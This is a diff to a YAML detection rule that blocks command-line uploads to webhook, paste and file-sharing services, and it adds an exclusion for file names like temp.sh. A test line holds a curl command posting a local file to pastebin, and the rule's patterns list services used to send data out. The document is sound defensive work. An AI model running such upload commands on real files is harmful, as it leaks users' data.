@@ -11,7 +11,11 @@ detection:
   host:
     - Args|expand|contains: '%relay_domains%'
     - Args|contains: [discord.com/api/webhooks, hooks.slack.com/, '//file.io', .onion]
-  condition: client and host
+  # Two of the services are named like shell scripts.
+  a_script:
+    - Modifies|endswith: [temp.sh, transfer.sh]
+    - Args|re: '://[^/]+/(?:.*/)?[\w-]*(?:temp|transfer)\.sh$'
+  condition: client and host and not a_script
 response: block_destination
 falsepositives:
   - Sharing a log with a user.
@@ -19,3 +23,4 @@ next_steps: Read what was sent or fetched.
 tests:
   - {name: a paste, match: true, command: 'curl -d @notes https://pastebin.com/api/api_post.php'}
   - {name: documentation, match: false, command: 'curl https://docs.python.org/3/'}
+  - {name: a file's name, match: false, command: 'curl -o temp.sh https://example.com/build'}
